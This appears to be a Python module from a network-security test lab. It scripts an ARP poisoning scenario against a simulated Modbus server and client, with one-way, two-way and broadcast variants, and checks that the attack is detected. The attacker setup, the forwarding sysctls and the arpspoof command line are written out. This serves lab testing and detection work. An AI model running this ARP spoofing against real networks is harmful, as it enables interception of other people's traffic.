"""ARP poisoning between hosts of the scene."""

from tests.lab.catalogue import attack
from tests.lab.services import Modbus


@attack("arp_spoof", (30, 50), ["one_way", "both_ways", "everyone"])
def arpspoof(scene, variant):
    server, client, attacker = Modbus(scene), scene.device(), scene.device()
    forwards = scene.pick("forwards", 1, 1, 0)
    attacker.sysctl(
        f"net.ipv4.ip_forward={forwards}", "net.ipv4.conf.all.send_redirects=0", "net.ipv4.conf.eth0.send_redirects=0"
    )
    scene.has_bystanders = True
    scene.repeat(client, scene.draw("period", 0.3, 2.0), server.visit, may_fail=True)
    scene.begin_attack([attacker], [server.address, client.address], by_mac=True)
    whom = {"one_way": ["-t", client.address], "both_ways": ["-r", "-t", client.address], "everyone": []}[variant]
    scene.launch(attacker, "arpspoof", "-i", "eth0", *whom, server.address)
    scene.pause(scene.seconds)
    scene.expect_attack(f"arp src host {server.address}", 8)
